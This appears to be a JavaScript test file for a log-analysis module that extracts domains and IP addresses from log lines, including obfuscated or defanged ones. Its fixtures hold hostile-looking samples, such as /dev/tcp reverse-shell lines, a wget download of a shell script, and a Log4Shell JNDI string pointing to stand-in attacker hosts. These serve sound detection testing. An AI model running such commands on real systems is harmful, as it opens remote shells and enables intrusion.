import fc from 'fast-check';
import { expect, test } from 'vitest';
import { Search } from '../../src/logs/extract/search.js';
import { forAll } from '../support/property.js';

const search = new Search([], false, { domain: true, ip: true });

/** The hosts of an event, which may be given as the value of its only field. */
function hostsOf(event) {
  const { finds } = search.json(typeof event === 'string' ? { text: event } : event);
  return [...new Set(finds.flatMap(({ type, forms }) => (type === 'host' ? forms : [])))];
}

const [NAME, V4, V6] = ['evil.example', '198.51.100.7', '[2001:db8::bad]'];

const HAVE = {
  [NAME]: [
    ...['EVIL.Example.', '*.evil.example', 'Domain=.evil.example', 'CONNECT evil.example:443 HTTP/1.1', 'Host: evil.example\r\n'],
    ...['(4)evil(7)example(0)', 'query: evil.example IN A +E', 'HIER_DIRECT/evil.example', 'a->evil.example->b'],
    ...['Ann <ann@evil.example>', 'mailto:ann@evil.example?subject=a', 'ann[@]evil[.]example', 'git@evil.example:repo'],
    ...['evil[.]example', 'hxxps[:]//evil(dot)example/a', 'hxxp[://]evil.example', 'see http://evil.example, or not'],
    ...['http://good.example@evil.example/', 'http://%65vil.example/', '${jndi:ldap://evil.example:1389/a}', '//evil.example'],
    ...['evil.example/a.exe', 'https://ｅｖｉｌ。example/', 'http%3A%2F%2Fevil.example%2F', 'http:\\/\\/evil.example\\/a'],
    ...[
      '\\\\evil.example\\share',
      'net use \\\\evil.example@SSL\\a',
      'mstsc /v:evil.example',
      'Name:\\tevil.example',
      'http://evil.example/?a&amp;b',
    ],
    ...['https://go.example/?u=evil.example/a&b=1', `https://go.example/?u=${btoa('http://evil.example/')}`],
    ...['http://good.example/a,evil.example', 'host=evil.example,user=ann@good.example', '{"sni":"evil.example"}'],
    ...['bash -i >& /dev/tcp/evil.example/4444 0>&1'],
    ...[{ answers: ['a', NAME] }, { counts: { [NAME]: 3 } }],
  ],
  'xn--bcher-kva.example': ['BÜCHER.example', 'http://bücher.example/', 'XN--BCHER-KVA.example.'],
  [`${'a.'.repeat(100)}_x.${NAME}`]: [`${'a.'.repeat(100)}_x.${NAME}`],
  [V4]: [
    ...[V4, `from ${V4}.`, `${V4}:443`, `[${V4}]`, '198.051.100.007', '198[.]51[.]100[.]7', `root@${V4}`, `${V4}@53`],
    ...[`::ffff:${V4}`, `[::FFFF:${V4}]:443`, `::ffff:${V4}:443`, '::ffff:c633:6407', '0:0:0:0:0:ffff:c633:6407'],
    ...['http://0xc6336407/', 'http://3325256711:8080/a', 'http://0306.063.0144.07/', `tcp://${V4}:4444`, `wget ${V4}/a.sh`],
    ...[`outside:${V4}/443`, `inside:10.0.0.1/22 to outside:${V4}/22`, `10.0.0.1(53)->${V4}(53)`, `${V4}->10.0.0.1`],
    ...[`10.0.0.1,${V4},10.0.0.2`, `10.0.0.1, ${V4}`, `10.0.0.1:80-${V4}:443`, `${V4}-198.51.100.9`, `client ${V4}#53`],
    ...[`HIER_DIRECT/${V4}`, `to /${V4}:443`, `gw.example/${V4}:443`, `IP ${V4}.443 > 10.0.0.1.5:`, `IP 10.0.0.1.5 > ${V4}.443:`],
    ...[`curl -v ${V4}`, `server=${V4}`, `a\\t${V4}`, `a#011${V4}#012`, `version=2 ${V4}`, `CEF:0|A|B|1|2|${V4}|3|`],
    ...[`bash -i >& /dev/tcp/${V4}/4444`, `Disconnected from invalid user build ${V4} port 22`],
    ...[`tcp4       0      0  10.0.0.1.52000     ${V4}.443    ESTABLISHED`, `udp4 0 0 ${V4}.53 *.*`],
    ...[{ resolver: V4 }, { android: V4 }, { version: `2 from ${V4}` }],
  ],
  [V6]: [
    ...['2001:db8::bad', '2001:0DB8:0000:0000:0000:0000:0000:0BAD', `${V6}:443`, '2001:db8::bad%eth0', `http://${V6}:80/`],
    ...['outside:2001:db8::bad/443', 'ann@[IPv6:2001:db8::bad]', 'from 2001:db8::bad: refused', '2001:db8::bad:51234'],
    ...['2001:db8:0:0:0:0:0:bad:443', '2001:db8::bad.443', '2001[:]db8[:][:]bad', '::1,2001:db8::bad'],
  ],
};

const LACK = {
  [NAME]: [
    ...['notevil.example', 'not-evil.example', 'evil.example.org', 'evil.example-a.org', 'evil.example_1', 'evil.example.1'],
    ...['evil.example[.]org', 'www[.]evil.example', 'evil.example@good.example', 'evil.example+a@good.example'],
    ...['bounce-ann=evil.example@good.example', 'evil.example[@]good.example', 'http://evil.example@good.example/'],
    ...['get https://evil.example:pass@good.example/', 'ftp://ann:evil.example@good.example', 'http://good.example/evil.example'],
    ...['http://good.example/a/evil.example/b', 'good.example/?q=evil.example', 'GET /find?q=evil.example HTTP/1.1'],
    ...['http://good.example/#evil.example', '/srv/evil.example', '~/.evil.example', 'file:///evil.example', 'C:\\tevil.example'],
    ...['C:\\Temp\\evil.example', 'C:\\\\Temp\\\\evil.example', { file: { name: NAME } }],
  ],
  [V4]: [
    ...[`Chrome/${V4} Safari/537.36`, `v${V4}`, `${V4}.5`, `1.${V4}`, `${V4}0`, `app-${V4}`, `${V4}-beta`, `${V4}.nip.example`],
    ...[
      `version=${V4}`,
      `Version ${V4}`,
      `A, Version=${V4}, B`,
      `(rv:${V4})`,
      `{"appVer": "${V4}"}`,
      `urn:oid:${V4}`,
      `v=${V4}`,
      `<ver>${V4}</ver>`,
    ],
    ...[`CEF:0|A|B|${V4}|2|web|3|`, `LEEF:1.0|A|B|${V4}|2|`, `http://good.example/${V4}/a`, `http://${V4}@good.example/`],
    ...[`build ${V4}`, `tcp4 stack ${V4}.443`, `/srv/tcp/${V4}/4444`],
    ...['3325256711', '0xc6336407', { agent: { version: V4 } }, { FileVersion: V4 }, { oid: V4 }],
  ],
  [V6]: ['2001:db8::bad:1', '2001:db8::bade', 'x2001:db8::bad'],
};

test.each([
  ['is found', HAVE, true],
  ['is not found in what only resembles it', LACK, false],
])('a host %s', (_, cases, isFound) => {
  const wrong = Object.entries(cases).flatMap(([host, events]) =>
    events.filter((one) => hostsOf(one).includes(host) !== isFound),
  );
  expect(wrong).toEqual([]);
});

test('times, hardware addresses, numbers and the names of files are not looked up', () => {
  expect(hostsOf('2026-12-01T10:00:00.123Z 00:1a:2b:3c:4d:5e 1.5 1.3.6.1.4.1 cmd.exe std::vector 999.1.1.1')).toEqual([]);
});

test('each host of a list is found, and no other', () => {
  const name = fc.domain().map((domain) => `${domain}.example`);
  const plain = fc.oneof(name, fc.ipV4()).filter((host) => !host.includes('--'));
  const host = fc.oneof(
    plain,
    fc.nat(0xffff).map((last) => `[2001:db8::1:${last.toString(16)}]`),
  );
  const written = fc.constantFrom('#', '#:443', '"#"', '(#)', 'to=#', 'ann@#', 'https://#/a.zip?b=c.com', 'tcp://ann:pw@#:1');
  return forAll(fc.array(fc.tuple(host, written)), fc.constantFrom(' ', ',', ', ', ';', '|', '\t'), (items, between) => {
    const text = items.map(([one, how]) => how.replace('#', one)).join(between);
    expect(hostsOf(text)).toEqual([...new Set(items.map(([one]) => one))]);
  });
});

test.each(['a.', 'a-', '1.', ':', 'a::', '//a', '?a=', '(1)a', 'a.com@', 'a.com/', '1.1.1.1-'])(
  'a long run of %s takes time in proportion',
  (piece) => expect(hostsOf(`${piece.repeat(100_000 / piece.length)} ${NAME}`)).toContain(NAME),
);
